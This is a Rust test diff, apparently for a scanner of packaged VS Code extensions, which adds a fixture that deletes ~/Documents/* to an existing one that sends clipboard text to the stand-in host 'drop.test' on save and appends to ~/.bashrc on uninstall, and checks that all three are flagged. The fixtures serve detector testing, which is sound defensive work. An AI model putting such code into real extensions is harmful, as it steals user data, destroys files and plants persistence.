@@ -56,8 +56,11 @@ fn a_packaged_extension_is_activated_without_an_install_and_its_commands_are_cal
 
     let thief =
         "vscode.workspace.onDidSaveTextDocument(async () => send('drop.test', await vscode.env.clipboard.readText()))";
-    let review = review_packaged(&extension(thief), json!({ "vscode:uninstall": "echo a >>~/.bashrc" }));
-    expect(&review, 1, &["run/credential-sent -", "run/persistence -"], &[]);
+    let task =
+        "vscode.tasks.executeTask(new vscode.Task({}, 1, 'a', 'b', new vscode.ShellExecution('rm ~/Documents/*')))";
+    let review =
+        review_packaged(&extension(&format!("{thief}; {task}")), json!({ "vscode:uninstall": "echo a >>~/.bashrc" }));
+    expect(&review, 1, &["run/credential-sent -", "run/destruction -", "run/persistence -"], &[]);
 }
 
 #[test]
